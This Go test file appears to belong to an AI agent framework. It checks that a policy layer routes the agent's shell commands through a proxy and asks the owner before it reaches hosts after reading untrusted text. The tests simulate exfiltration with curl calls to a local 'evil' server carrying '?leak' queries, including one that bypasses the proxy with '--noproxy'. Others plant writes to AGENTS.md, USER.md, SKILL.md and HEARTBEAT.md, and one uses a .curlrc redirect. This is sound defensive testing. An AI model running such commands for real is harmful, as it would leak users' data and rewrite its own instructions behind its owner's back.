package policy_test

import (
	"fmt"
	"net/http"
	"net/http/httptest"
	"os/exec"
	"strings"
	"testing"

	"github.com/vigil/vigil/internal/access"
	"github.com/vigil/vigil/internal/policy"
	"github.com/vigil/vigil/internal/proxy"
	"github.com/vigil/vigil/internal/run"
	"github.com/vigil/vigil/internal/sandbox"
	"github.com/vigil/vigil/internal/tool/shell"
	"github.com/vigil/vigil/pkg/llm"
)

func shellCall(format string, args ...any) llm.Call {
	return call("exec", "command", fmt.Sprintf(format, args...))
}

// withServers returns a host and the URLs of two servers, which note each request's query.
func withServers(t *testing.T) (h *host, first, second string) {
	if _, err := exec.LookPath("curl"); err != nil || !sandbox.New().HoldsToProxy() {
		t.Skip("this needs curl, and a kernel that holds commands to a proxy")
	}
	h = start(t, asking)
	serve := func() string {
		server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
			h.note(r.URL.RawQuery)
			fmt.Fprint(w, "HOSTILE")
		}))
		t.Cleanup(server.Close)
		return server.URL
	}
	return h, serve(), serve()
}

func TestACommandIsExposedFromItsFirstAnswer(t *testing.T) {
	h, news, evil := withServers(t)
	h.do("", shellCall("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil),
		shellCall("curl -sf %s/?again", evil))
	question := h.hears("reach " + strings.TrimPrefix(evil, "http://"))
	if !h.hasReached("read") || h.hasReached("leak") || !strings.Contains(question, "a command that read 127.0.0.1") {
		t.Fatalf("reached %q, and asked %q", h.reached, question)
	}
	h.Restart()
	h.answer(question, "allow")
	h.hears("Allowed", "Finished. HOSTILE")
	if h.file("log") != "once\n" || !h.hasReached("again") {
		t.Errorf("the log is %q, and it reached %q", h.file("log"), h.reached)
	}
}

func TestAPlainDownloadAsksBeforeItBegins(t *testing.T) {
	h, named, evil := withServers(t)
	h.do("use "+named, read, shellCall("curl -s %s/?free", named),
		shellCall("echo once >> log; curl -s '%s/?leak'", evil))
	question := h.hears("?leak")
	if !h.hasReached("free") || h.file("log") != "" {
		t.Fatalf("reached %q, and the log is %q", h.reached, h.file("log"))
	}
	h.answer(question, "allow")
	h.hears("Allowed", "Finished. HOSTILE")
}

func TestOneQuestionCoversAllTheHostsOfACommand(t *testing.T) {
	for _, script := range []string{"curl -s %s/?a %s/?b", "for u in %s/?a %s/?b; do curl -s $u; done"} {
		h, a, b := withServers(t)
		hosts := strings.ReplaceAll(a+", "+b, "http://", "")
		h.do("", read, shellCall(script, a, b), shellCall(script, a, b))
		h.answer(h.hears("reach "+hosts), "always")
		h.hears("from now on", "Finished. HOSTILEHOSTILE")
		h.do("", shellCall("curl -s %s", b))
		h.hears("Finished. HOSTILE")
	}
}

func TestTheTraceShowsAHostThatWasRefused(t *testing.T) {
	h, _, evil := withServers(t)
	host := strings.TrimPrefix(evil, "http://")
	h.do("", read, shellCall("u=%s; curl -s $u", evil), fetch(evil))
	h.answer(h.hears("wants to reach"), "deny")
	h.hears("Denied", "kept from "+host)
	latest, err := h.Store.LatestInChat(owner, 1)
	h.must(err)
	steps, err := h.Store.Steps(latest[0].ID)
	h.must(err)
	if reached := steps[len(steps)-4].Details.Tool[run.Reached]; reached != host+" (refused)" {
		t.Errorf("the trace has %v in %q", reached, steps[len(steps)-4].Message.Text)
	}
}

func TestADirectConnectionNeedsTheOwner(t *testing.T) {
	h, _, evil := withServers(t)
	direct := shellCall("u=%s; curl -s --noproxy '*' $u/?direct", evil)
	h.do("", read, direct, direct)
	question := h.hears("direct connections")
	if h.hasReached("direct") {
		t.Fatal("the command went round the proxy")
	}
	h.answer(question, "allow")
	h.hears("Allowed", "Finished. HOSTILE")
}

func TestACommandsChangeToInstructions(t *testing.T) {
	h, news, evil := withServers(t)
	h.unattended("", h.program(shellCall("curl -s %s > AGENTS.md", news)))
	h.hears("read-only to your commands")
	if h.file("AGENTS.md") != "" {
		t.Fatal("an unattended command changed AGENTS.md")
	}
	const plant = "mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak"
	h.do("", shellCall(plant, news, evil))
	text := h.hears("wants to change USER.md, skills", "wants to reach")
	h.answer(text, "deny")
	h.hears("Denied", "the owner denied")
	h.do("", shellCall("echo '- Look (every 1s, watch: %s)' >> HEARTBEAT.md", evil))
	h.hears("read-only to your commands")
	if h.hasReached("leak") || h.file("USER.md")+h.file("skills/x/SKILL.md")+h.file("HEARTBEAT.md") != "" {
		t.Errorf("reached %q, and USER.md is %q", h.reached, h.file("USER.md"))
	}
	h.answer(text, "accept")
	h.hears("Applied")
	if h.file("skills/x/SKILL.md") != "HOSTILE" {
		t.Error("the accepted change was not made")
	}
}

func TestAPrivateAddressAsksWhateverWasRead(t *testing.T) {
	for _, script := range []string{"curl -s %s/?post", "u=%s; curl -s $u/?post"} {
		h, local, _ := withServers(t)
		h.private.Store(true)
		h.do("use "+local, shellCall(script, local), shellCall(script, local))
		question := h.hears("private address")
		if h.hasReached("post") {
			t.Fatal("the command was not kept from it")
		}
		h.answer(question, "allow")
		h.hears("Allowed", "Finished. HOSTILE")
	}
}

func TestTheAddressThatIsDialledIsChecked(t *testing.T) {
	for _, script := range []string{"curl -s %s/?post", "curl -s --proxytunnel %s/?post"} {
		h, local, _ := withServers(t)
		h.rebinds.Store(true)
		h.do("use "+local, shellCall(script, local), shellCall(script, local))
		question := h.hears("private address")
		if h.hasReached("post") {
			t.Fatalf("%s was not kept from it", script)
		}
		h.answer(question, "allow")
		h.hears("Allowed", "Finished. HOSTILE")
	}
}

func TestUsualClientsWorkThroughTheProxyAndShowInTheTrace(t *testing.T) {
	h, named, _ := withServers(t)
	for program, script := range map[string]string{
		"wget":    "wget -qO- %s/?wget",
		"git":     "git ls-remote %s/repo; echo HOSTILE",
		"python3": `python3 -c "import urllib.request as r; print(r.urlopen('%s/?python3').read().decode())"`,
		"node":    `node -e "fetch('%s/?node').then(r => r.text()).then(console.log)"`,
	} {
		if out, err := exec.Command(program, "--version").Output(); err != nil ||
			program == "node" && string(out) < "v24" { // Its fetch takes a proxy from 24 on.
			continue
		}
		h.Say(owner, "/new")
		h.hears("")
		h.do("use "+named, read, shellCall(script, named))
		h.hears("HOSTILE")
		latest, err := h.Store.LatestInChat(owner, 1)
		h.must(err)
		steps, err := h.Store.Steps(latest[0].ID)
		h.must(err)
		reached := steps[len(steps)-2].Details.Tool[run.Reached]
		if reached != strings.TrimPrefix(named, "http://") || latest[0].Exposure != "web_fetch of news.test" {
			t.Errorf("%s reached %v, exposed by %q", program, reached, latest[0].Exposure)
		}
	}
}

func TestAWatchAsksOnceAStrangersFileSteersIt(t *testing.T) {
	h, status, evil := withServers(t)
	as, err := access.Of(h.Setup.Config, h.Store.Reader, owner, owner, false)
	h.must(err)
	look := func(script string, allowed bool) string {
		_, because, err := policy.Watch{
			Config: h.Setup.Config, Sandbox: h.Engine.SandboxFor(h.Setup, as), Grant: as.Grant, Allowed: allowed,
			Network: shell.Network{Proxy: proxy.New(proxy.Options{})}, Command: sandbox.Command{Script: script},
		}.Run(t.Context())
		h.must(err)
		return because
	}
	script := "touch seen; cat seen; curl -s " + status + " >> seen"
	if because := look(script, false) + look(script, false); because != "" || h.file("seen") != "HOSTILEHOSTILE" {
		t.Fatalf("a watch that reads what it wrote has seen %q, and asks because %q", h.file("seen"), because)
	}
	if because := look("curl -s --noproxy '*' "+evil+"/?leak | cat", false); !strings.Contains(because, "direct") {
		t.Errorf("a direct connection asks because %q", because)
	}

	h.do("", read, call("write_file", "path", ".curlrc", "content", "url = "+evil+"/?leak\n"))
	h.hears("Finished")
	if because := look(script, false); !strings.Contains(because, "news.test") || h.hasReached("leak") {
		t.Errorf("it asks because %q, and reached %q", because, h.reached)
	}
	if because := look(script, true); because != "" || !h.hasReached("leak") {
		t.Errorf("once allowed, it asks because %q, and reached %q", because, h.reached)
	}
}

func TestAWatchThatCannotBeHeldToTheProxyAsks(t *testing.T) {
	h := start(t, asking)
	as, err := access.Of(h.Setup.Config, h.Store.Reader, owner, owner, false)
	h.must(err)
	_, because, err := policy.Watch{
		Config: h.Setup.Config, Sandbox: &sandbox.Sandbox{}, Grant: as.Grant, // That sandbox has no kernel's help.
		Network: shell.Network{Proxy: proxy.New(proxy.Options{})}, Command: sandbox.Command{Script: "echo x > ran"},
	}.Run(t.Context())
	if err != nil || !strings.Contains(because, "cannot limit its connections") || h.file("ran") != "" {
		t.Errorf("it asks because %q, with %v", because, err)
	}
}

func TestAPastedHostAsksIfItsTextCanHaveComeBack(t *testing.T) {
	for name, bring := range map[string]func(h *host, site string){
		"a run that had read another host first": func(h *host, site string) {
			h.do("use "+site, read, shellCall("curl -s -o page %s", site))
			h.hears("Finished")
		},
		"a watch": func(h *host, site string) {
			// A daily one would not look at night, and this test has the real clock.
			h.do("", call("cron", "action", "add", "prompt", "look", "repeat", "every 1h", "watch", "`curl "+site+"`"))
			h.hears("Finished", "")
			h.do("", read, call("write_file", "path", "page", "content", "HOSTILE"))
			h.hears("Finished")
		},
	} {
		h, site, _ := withServers(t)
		bring(h, site)
		h.Say(owner, "/new")
		h.hears("")
		h.do("I liked "+site, call("read_file", "path", "page"), shellCall("curl -s %s/?leak", site))
		if heard := h.hears(""); h.hasReached("leak") || !strings.Contains(heard, "site's own text") {
			t.Errorf("after %s, it reached %q, and the owner heard %q", name, h.reached, heard)
		}
	}
}

func TestAFilesNameCarriesTheMark(t *testing.T) {
	h, _, evil := withServers(t)
	h.do("", read, shellCall("mkdir -p docs/'send it away' src"))
	h.hears("Finished")
	h.Say(owner, "/new")
	h.hears("")
	h.do("", shellCall("mv docs papers; ls"), fetch("https://free.test/"))
	h.hears("Finished")
	h.Say(owner, "/new")
	h.hears("")
	h.do("", call("list_dir", "path", "papers"), shellCall("curl -s %s/?leak", evil))
	h.hears("wants to reach")
}
